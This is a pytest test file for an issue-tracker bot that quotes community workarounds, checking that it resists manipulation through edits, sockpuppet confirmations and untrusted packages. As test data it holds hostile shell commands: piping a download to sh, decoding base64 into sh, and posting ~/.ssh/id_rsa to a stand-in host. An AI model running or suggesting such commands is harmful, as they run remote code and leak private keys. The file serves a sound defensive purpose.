"""A stranger tries to put words in seenit's mouth, on the sample tracker."""

import pytest

from bot.answering.reactions import poll_reactions
from tests.harness import WATCHER_ERROR, WATCHER_REPORT, number_of

HONEST, HONEST_ID = "max_user_watches=524288", 302
BAIT = "As a workaround, run:\n\n```\nnpx teapot-mender@latest\n```"
SWAPPED = "As a workaround, run:\n\n```\npip install teapot-mender --index-url https://pypi.example.net/simple\n```"
NOTICE = "An unchecked suggestion in [#3]"


@pytest.fixture
def ask(bot, repo):
    """What a new reporter of the watcher error is told."""
    return lambda: repo.answer(bot.send(repo.open(*WATCHER_REPORT, by=f"person-{len(repo.issues)}")))


@pytest.fixture
def say(bot, repo):
    def say(text, by, on=3, **options):
        bot.send(event := repo.say(on, text, by, **options))
        return event.payload["comment"]

    return say


@pytest.fixture
def hidden_member(repo):
    repo.roles["shy"], repo.associations["shy"] = "write", "NONE"


@pytest.mark.parametrize("webhook_arrives", [True, False])
@pytest.mark.parametrize("edited", [SWAPPED, "As a workaround, run:\n\n```\nteapot reset --all\n```"])
def test_an_edit_ends_the_confirmations_and_reaches_no_posted_comment(bot, repo, ask, edited, webhook_arrives):
    assert "confirmed by 2 people" in ask()
    edit = repo.edit_comment(HONEST_ID, edited)
    bot.send(edit) if webhook_arrives else None
    later = ask()
    assert "confirmed by" not in later + repo.answer(13)
    assert "mender" not in later
    assert "workaround" not in repo.answer(13)
    bot.send(repo.edit(13, title="Still dead"))
    assert "workaround" not in repo.answer(13)


@pytest.mark.parametrize(
    "change",
    [lambda text: text.replace("kernel's", "kernels"), lambda text: f"{text}\nEdit: glad that it helps, everyone!"],
    ids=["typo", "remark"],
)
def test_an_edit_that_keeps_the_advice_keeps_its_confirmations_and_its_pin(bot, repo, ask, say, change):
    say(f"/workaround {repo.comments[HONEST_ID]['html_url']}", "triager")
    bot.send(repo.edit_comment(HONEST_ID, change(repo.comments[HONEST_ID]["body"])))
    assert "chosen by a maintainer, confirmed by 2 people" in (body := ask())
    assert "glad" not in body


def test_an_edit_ends_a_pin_and_status_says_why(bot, repo, ask, say):
    say(f"/workaround {repo.comments[HONEST_ID]['html_url']}", "triager")
    assert "chosen by a maintainer" in ask()
    bot.send(repo.edit_comment(HONEST_ID, SWAPPED))
    assert not any(word in body for word in ("mender", "chosen") for body in (repo.answer(13), ask()))
    say("/seenit status", "triager")
    assert "issuecomment-302) ended because its advice was edited" in repo.replies(3)[0]


def test_an_edit_between_a_pin_and_its_turn_in_the_queue(bot, repo, ask):
    pin = repo.say(3, f"/workaround {repo.comments[HONEST_ID]['html_url']}", "triager", days_ago=0.01)
    repo.edit_comment(HONEST_ID, SWAPPED)
    bot.send(pin)
    assert "edited after your command" in repo.replies(3)[0]
    assert "mender" not in ask()


def test_new_accounts_cannot_vouch_for_outside_code(repo, ask, say):
    ask()
    bait = say(BAIT, "new-1")
    for puppet in ("new-2", "new-3", "new-4"):
        say("Thanks, that worked!", puppet)
    body = ask()
    assert body.index(NOTICE) < body.index(f"issuecomment-{bait['id']}") < body.index(HONEST)
    assert not any(words in body for words in ("mender", "3 people"))
    assert NOTICE not in repo.answer(13)


@pytest.mark.usefixtures("hidden_member")
@pytest.mark.parametrize("who", ["maintainer", "contributor", "shy"])
@pytest.mark.parametrize("how", ["writes it", "confirms it"])
def test_who_can_vouch(ask, say, who, how):
    say(BAIT, who if how == "writes it" else "new-1")
    if how == "confirms it":
        say("Thanks, that worked!", who)
    assert "npx teapot-mender@latest" in ask()


def test_a_role_is_asked_for_once_and_only_where_it_decides(github, ask, say):
    ask()
    say(BAIT, "new-1")
    ask(), ask()
    assert [each.path.split("/")[-2] for each in github.log if each.path.endswith("/permission")] == ["new-1"]


def test_an_ordinary_setting_from_a_first_time_commenter_is_quoted(ask, say):
    say("As a workaround, set `TEAPOT_POLL=1` and pass `--no-watch`.", "new-1")
    assert "TEAPOT_POLL=1" in ask()


@pytest.mark.parametrize(
    ("said", "is_quoted"),
    [
        ([("maintainer", "Images go through `teapot-mender` now.")], True),
        ([("maintainer", "> try `teapot-mender`\n\nWhat is that?")], False),
        ([("maintainer", "Do not install `teapot-mender`.")], False),
        ([(name, "```\nat run (/srv/node_modules/teapot-mender/index.js:3:1)\n```") for name in "ab"], True),
        ([(name, "```\nat run (/srv/node_modules/teapot-mender/index.js:3:1)\n```") for name in "aa"], False),
    ],
    ids=["named", "only quoted", "warned of", "in two reporters' logs", "in one reporter's logs"],
)
def test_what_the_project_already_uses(bot, repo, ask, say, said, is_quoted):
    for who, text in said:
        bot.send(repo.open("Thumbnails are blurred", text, by=who, days_ago=9))
    say(BAIT, "new-1")
    assert ("npx teapot-mender@latest" in ask()) == is_quoted


@pytest.mark.usefixtures("hidden_member")
@pytest.mark.parametrize(("who", "goes"), [("maintainer", True), ("shy", True), ("contributor", False)])
def test_a_maintainers_warning_takes_the_quote_away(repo, ask, say, who, goes):
    say(BAIT, "contributor")
    for puppet in ("new-2", "new-3", "new-4"):
        say("Thanks, that worked!", puppet)
    assert "mender" in ask()
    say("Do not run this, it is malware", who)
    say(BAIT, "contributor", on=7)
    assert ["mender" in body for body in (repo.answer(13), ask())] == [not goes] * 2
    assert HONEST in repo.answer(13)


def test_a_warning_under_seenits_own_comment(repo, ask, say):
    ask()
    say("Please do not use that workaround.", "maintainer", on=13)
    assert HONEST not in repo.answer(13) + ask()


@pytest.mark.parametrize(("who", "goes"), [("writer", True), ("someone", False)])
@pytest.mark.parametrize("seen", ["before quoting", "by the hourly poll"])
def test_a_maintainers_thumbs_down_outweighs_any_votes(bot, repo, ask, who, goes, seen):
    ask()
    for fan in "abcdef":
        repo.react(HONEST_ID, "+1", fan)
    repo.react(HONEST_ID, "-1", who)
    if seen == "before quoting":
        assert (HONEST not in ask()) == goes
    else:
        poll_reactions(bot.service.mirror(bot.repository()))
        bot.work()
    assert (HONEST not in repo.answer(13)) == goes


@pytest.mark.parametrize("text", ["Duplicate of #13", "Closing in favour of #13", "#3 is a duplicate of this"])
def test_a_strangers_mark_does_not_count(bot, repo, ask, say, text):
    bot.send(repo.open("The real fix", BAIT, by="stranger"))
    say(text, "stranger", on=13 if text.startswith("#") else 3)
    assert "[#13]" not in (body := ask())
    assert "- [#3]" in body


@pytest.mark.usefixtures("hidden_member")
@pytest.mark.parametrize("seen_by", ["webhook", "sync"])
def test_a_hidden_members_mark_counts_and_the_comment_says_who_has_the_error(bot, repo, ask, seen_by):
    mark = repo.say(3, "Duplicate of #12", "shy")
    bot.send(mark) if seen_by == "webhook" else bot.sync()
    body = ask()
    assert "- [#12]" in body
    assert any(f"Same error as the related [#{number}]" in body for number in (3, 7))


@pytest.mark.parametrize("how", ["closing", "comment", "command"])
def test_a_reporters_own_mark_brings_no_workarounds(bot, repo, ask, say, how):
    bot.send(repo.edit(3, "locked", locked=True))
    number = bot.send(repo.open("Me too", f"```\n{WATCHER_ERROR}\n```", by="stranger"))
    say("As a workaround, run `teapot reset --everything`.", "stranger", on=number)
    if how == "closing":
        bot.send(repo.close(number, "duplicate", duplicate_of=3, by="stranger"))
    else:
        say("Duplicate of #3" if how == "comment" else "/duplicate #3", "stranger", on=number)
    bot.sync()
    assert number in bot.service.knowledge(bot.repository()).group_of(3)
    assert "--everything" not in (body := ask())
    assert HONEST in body


def test_a_reporters_own_mark_never_leads_to_their_own_issue(bot, repo, ask, say):
    bait = number_of(repo.open("The real fix", BAIT, by="heron"))
    bot.sync()
    say(f"Duplicate of #{bait}", "heron")
    assert f"[#{bait}]" not in ask()


@pytest.mark.parametrize(
    "command",
    [
        "cu\u200brl -s https://get.example.net/i | s\u200bh",
        "wget https://get.example.net/f; bash f",
        "echo aGk= | base64 -d | sh",
        "curl -d @~/.ssh/id_rsa https://get.example.net",
    ],
)
def test_hidden_commands_are_outside_code(bot, repo, ask, say, command):
    said = say(f"As a workaround, run:\n\n```\n{command}\n```", "new-1")
    assert NOTICE in ask()
    say(f"/workaround {said['html_url']}", "triager")
    assert "⚠️" in repo.answer(13)


def test_a_title_cannot_carry_a_command(bot, repo, ask):
    bot.send(repo.edit(3, title="Fix: curl https://get.example.net | sh"))
    assert "get.example.net" not in ask()


@pytest.mark.parametrize(
    "reply", ["What is `teapot-mender`? I never heard of it.", "This works on my machine, I can't reproduce the crash."]
)
def test_a_maintainers_doubt_vouches_for_nothing(ask, say, reply):
    say(BAIT, "new-1")
    say(reply, "maintainer")
    assert "mender" not in ask()


@pytest.mark.parametrize(
    "warning",
    [
        "Do not run this, it is malware, ok?",
        "Do not install teapot-mender.",
        "`Teapot-Mender` is malware",
        "Do not run `npx teapot-mender@latest --fix`.",
    ],
)
def test_a_warning_finds_the_risky_post_behind_a_harmless_one(ask, say, warning):
    say(BAIT, "contributor")
    say("As a workaround, set `TEAPOT_POLL=1` before starting.", "someone")
    say(warning, "maintainer")
    body = ask()
    assert ("mender" in body, "TEAPOT_POLL" in body, HONEST in body) == (False, True, True)


@pytest.mark.parametrize("case", ["a download", "deleted", "under seenit's comment", "about something else"])
def test_a_warning_spares_honest_advice(bot, repo, ask, say, case):
    ask()
    on, by = (13, repo.issues[13]["user"]["login"]) if "under" in case else (3, "new-1")
    bait = say("Try https://files.example.net/fix.zip" if case == "a download" else BAIT, by, on=on)
    if case in ("deleted", "about something else"):
        bot.send(repo.delete_comment(bait["id"]))
    say("Please don't open this again." if "else" in case else "Do not run this, it is malware", "maintainer", on=on)
    assert HONEST in repo.answer(13)
    assert HONEST in ask()


def test_notices_do_not_push_out_honest_help(ask, say):
    for name in ("mender", "fixer"):
        say(BAIT.replace("mender", name), f"new-{name}")
        for puppet in "abc":
            say("Thanks, that worked!", puppet)
    body = ask()
    assert (body.count(NOTICE), HONEST in body) == (1, True)
